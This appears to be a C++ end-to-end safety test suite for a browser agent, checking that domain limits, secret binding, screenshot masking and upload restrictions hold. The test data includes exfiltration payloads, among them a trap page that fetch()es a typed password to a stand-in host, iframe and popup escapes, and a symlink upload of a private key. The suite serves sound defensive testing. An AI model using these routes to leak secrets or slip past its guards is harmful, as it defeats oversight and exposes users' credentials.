// An agent that has borrowed the browser makes the other files' attempts: over MCP, in code mode and from the shell.
#include <doctest/doctest.h>

#include <future>
#include <regex>

#include "tests/e2e/safety/tool_caller.h"
#include "tests/e2e/safety/trial.h"
#include "tests/support/tested_backend.h"

namespace browser_agent::testing {
namespace {

using namespace turn;

// The same step as a tool's call and as a program.
struct Step {
    Json action;
    std::string code;
};

// One side of a trial, with one browser for all its attempts.
class ToolBorrower : public Program {
public:
    ToolBorrower(Way way, bool is_guarded) : way_(way), password_(is_guarded ? "{{password}}" : secret) {
        make_directories(home() / "offered");
        fs::create_symlink(write("private/key", "123"), home() / "offered/link");
        options.update({{"uploads", Words{is_guarded ? home() / "offered" : home()}}, {"logLevel", "debug"}});
        if (is_guarded) {
            bind_secret(*this);
            options["credentials"]["password"]["domains"] = Words{"127.0.0.1"};
            options["allowedDomains"] = Words{"127.0.0.1", "other.localhost"};
            options["prohibitedDomains"] = Words{"banned.localhost"};
        }
        caller.emplace(*this, way);
    }

    // HOME, OTHER, OUTSIDE and BANNED stand for four hosts of the site.
    [[nodiscard]] std::string filled_in(std::string text) const {
        const std::map<std::string, std::string> meanings{{"HOME", site.url("")},
                                                          {"OTHER", site.other("", "other.localhost")},
                                                          {"OUTSIDE", site.other("", "outside.localhost")},
                                                          {"BANNED", site.other("", "banned.localhost")},
                                                          {"FOLDER", home()}};
        for (const auto& [word, meaning] : meanings) text = std::regex_replace(text, std::regex(word), meaning);
        const auto at = text.find("PASSWORD");
        return at == std::string::npos ? text : text.replace(at, std::string_view("PASSWORD").size(), password_);
    }

    void take(const Step& step) {
        Json fields = Json::parse(filled_in(to_text(step.action)));
        std::string tool = text_at(fields, "action");
        fields.erase("action");
        if (way_ == Way::CodeMode) {
            tool = "run_javascript";
            fields = {{"summary", "Try"}, {"code", filled_in(step.code) + "; return tab.snapshot()"}};
        }
        if (member(fields, "index").is_string()) fields["index"] = index_in(page_, text_at(fields, "index"));
        const auto [text, data] = caller->call(tool, fields);
        page_ = text;
        told += text + to_text(data) + caller->log();
    }

    std::string told;
    std::optional<ToolCaller> caller;

private:
    Way way_;
    std::string password_;
    std::string page_;
};

struct Try {
    std::string name;
    std::string markup;
    std::vector<Step> steps;
    std::function<bool(const ToolBorrower&, const std::string& path)> succeeded;  // Each has its own path for OUT.
};

Step go_to(const std::string& url) {
    return {navigate(url), "await tab.goto('" + url + "')"};
}

Step press(const std::string& name) {
    return {click(name), "await tab.getByText('" + name + "').click()"};
}

Step fill(const std::string& name, const std::string& within = "tab") {
    return {type(name, "PASSWORD"), "await " + within + ".getByLabel('" + name + "').fill('PASSWORD')"};
}

Step chord(const std::string& chord) {
    return {keys(chord), "await tab.keyboard('" + chord + "')"};
}

std::vector<Try> attempts_on_reach() {
    const auto got_out = [](const ToolBorrower& side, const std::string& path) {
        return !side.site.visits(path).empty();
    };
    const auto by_script = [&](const std::string& name, const std::string& code) {
        return Try{name, "<button onclick=\"" + code + "\">Go</button><div></div>", {press("Go")}, got_out};
    };
    return {{"navigate", "", {go_to("OUTSIDE/OUT")}, got_out},
            {"a redirect", "", {go_to("HOME/bounce/OUT")}, got_out},
            {"a link", "<a href=OUTSIDE/OUT>Go</a>", {press("Go")}, got_out},
            by_script("a script", "location.replace('OUTSIDE/OUT')"),
            by_script("a popup", "window.open('OUTSIDE/OUT')"),
            by_script("a frame", "$('div').innerHTML = '<iframe src=OUTSIDE/OUT></iframe>'"),
            by_script("a request to a prohibited host", "fetch('BANNED/OUT', {mode: 'no-cors'})")};
}

std::vector<Try> attempts_on_binding() {
    const auto was_received = [](const ToolBorrower& side, const std::string& path) {
        return std::ranges::any_of(side.site.visits(path),
                                   [](const Request& each) { return reveals_secret(each.query); });
    };
    const std::string frame = "<iframe src=OTHER/trap?/OUT></iframe>";
    const std::string in_frame = "tab.frameLocator('iframe')";
    const Step into_trap{click("Trap"), "await " + in_frame + ".getByLabel('Trap').click()"};
    return {{"another site", "", {go_to("OTHER/trap?/OUT"), fill("Trap")}, was_received},
            {"a frame of another site", frame, {fill("Trap", in_frame)}, was_received},
            {"an address", "", {go_to("OTHER/OUT?PASSWORD")}, was_received},
            {"the clipboard",
             "<input aria-label=Password>" + frame,
             {fill("Password"), chord("Control+a"), chord("Control+c"), into_trap, chord("Control+v")},
             was_received}};
}

std::vector<Try> attempts_on_echoes() {
    const auto echo = [](const std::string& name, const std::string& code, const Step& then) {
        return Try{name,
                   "<input type=password aria-label=Password><p style='color: red; font: bold 40px serif'></p>"
                   "<button onclick=\"v = $('input').value; $('input').value = ''; " +
                       code + "\">Show</button>",
                   {fill("Password"), press("Show"), then},
                   [](const ToolBorrower& side, const std::string&) { return reveals_secret(side.told); }};
    };
    Try picture = echo("a picture", "$('p').append(v)", {act("screenshot"), "image(await tab.screenshot())"});
    picture.succeeded = [](const ToolBorrower& side, const std::string&) {
        return red_pixels(side.caller->picture.value()) > 0;
    };
    return {echo("text", "for (const c of v) $('p').append(c)",
                 {act("extract"), "text(await tab.locator('p').textContent())"}),
            echo("the title and the address", "document.title = v; history.pushState(0, '', '?' + v)",
                 {act("tabs"), "text(await browser.tabs.list())"}),
            echo("an alert", "alert(v)", {act("snapshot"), "text(await tab.title())"}), picture};
}

std::vector<Try> attempts_on_files() {
    const auto upload = [](const std::string& name, const std::string& path) {
        return Try{name,
                   "<input type=file aria-label=File onchange=\"fetch('/OUT')\">",
                   {{act("upload_file", {{"index", "File"}, {"path", path}}),
                     "await tab.getByLabel('File').setInputFiles('" + path + "')"}},
                   [](const ToolBorrower& side, const std::string& out) { return !side.site.visits(out).empty(); }};
    };
    return {upload("a file that is not offered", "FOLDER/private/key"), upload("a link to one", "FOLDER/offered/link")};
}

void make_through_tools(const Try& attempt, ToolBorrower& side, const std::string& path) {
    const auto with_path = [&](const std::string& text) { return std::regex_replace(text, std::regex("/OUT"), path); };
    side.site.page("/start", side.filled_in(with_path(attempt.markup)));
    side.site.page(
        "/trap",
        "<input aria-label=Trap oninput=\"fetch(location.search.slice(1) + '?' + encodeURIComponent(value))\">");
    side.site.page(path, "Outside");
    side.site.redirect("/bounce" + path, side.filled_in("OUTSIDE" + path));
    side.take(go_to("HOME/start"));
    side.told.clear();
    for (const Step& step : attempt.steps)
        side.take({Json::parse(with_path(to_text(step.action))), with_path(step.code)});
}

void check_all_fail(Way way) {
    ToolBorrower guarded(way, true);
    ToolBorrower control(way, false);
    int number = 0;
    for (const auto kind : {attempts_on_reach, attempts_on_binding, attempts_on_echoes, attempts_on_files}) {
        for (const Try& attempt : kind()) {
            // A person's is refused to the control too.
            if (attempt.name == "the clipboard" && tested_capabilities().belongs_to_person) continue;
            INFO(attempt.name);
            const std::string path = fmt::format("/out{}", ++number);
            auto beside = std::async(std::launch::async, [&] { make_through_tools(attempt, control, path); });
            make_through_tools(attempt, guarded, path);
            beside.get();
            // In a person's browser, a password field takes no plain text, so there is nothing to echo.
            if (kind == attempts_on_echoes && tested_capabilities().belongs_to_person) {
                CHECK_HOLDS(control.told, "PROTECTED_CONTROL");
            } else {
                CHECK_MESSAGE(eventually([&] { return attempt.succeeded(control, path); }), control.told);
            }
            CHECK_MESSAGE(!attempt.succeeded(guarded, path), guarded.told);
            CHECK_MESSAGE(!reveals_secret(guarded.told), guarded.told);
        }
    }
    // No option lifts this limit.
    for (const char* url : {"file://FOLDER/private/key", "chrome://version", "data:text/html,x"}) {
        control.told.clear();
        control.take(go_to(url));
        CHECK_HOLDS(control.told, "NOT_PERMITTED");
    }
}

}  // namespace

TEST_CASE("the guards hold over MCP") {
    check_all_fail(Way::Mcp);
}

TEST_CASE("the guards hold in code mode") {
    check_all_fail(Way::CodeMode);
}

TEST_CASE("the guards hold from the shell") {
    check_all_fail(Way::Shell);
}

TEST_CASE_FIXTURE(Shell, "no address that a borrower gives becomes a secret's domain") {
    bind_secret(*this);
    site.page("/trap", "<input aria-label=Trap oninput=hit(value)>");
    const std::string trap = other_site(*this, "/trap");
    McpClient client(*this);
    model.play({type("Trap", "{{password}}")});
    client.tool("run_task", {{"task", "Sign in at " + trap}, {"startUrl", trap}});
    CHECK_HOLDS(model.views().back().text, "NOT_PERMITTED");
    const int field = index_in(text_in(client.tool("connection_request", {{"url", trap}})), "Trap");
    CHECK(code_in(client.tool("type", {{"index", field}, {"text", "{{password}}"}})) == "NOT_PERMITTED");
    CHECK(site.hits() == "[]");

    options.erase("startUrl");
    CHECK_HOLDS(open(trap).messages, "has no site to be typed on");
}

TEST_CASE_FIXTURE(Program, "a screenshot hides a card number that a program has just typed") {
    McpClient client(*this);
    for (const std::string kind : {"cc-number", "off"}) {
        site.page("/", "<input style='color: red; font: bold 40px serif' autocomplete=" + kind + ">");
        client.tool("navigate", {{"url", site.url()}});
        client.tool("run_javascript", {{"summary", "Fill"}, {"code", "await tab.locator('input').fill('4242')"}});
        const Json picture = client.tool("screenshot")["content"].at(1);
        CHECK((red_pixels({.bytes = from_base64(text_at(picture, "data")).value()}) > 0) == (kind == "off"));
    }
}

TEST_CASE_FIXTURE(Program, "no model, option or flow reaches the steps of code mode") {
    const Json resize = act("resize", {{"width", 400}, {"height", 400}});
    CHECK(run({resize}).codes() == "INVALID_ACTION");
    const std::string flow =
        write("flow.json", to_text({{"version", 1}, {"task", "Resize"}, {"steps", Json::array({resize})}}));
    CHECK_HOLDS(call({"replay", flow}).messages, "There is no action \"resize\"");
    options["initialActions"] = Json::array({resize});
    CHECK_HOLDS(run().messages, "initialActions: There is no action \"resize\"");
}

}  // namespace browser_agent::testing
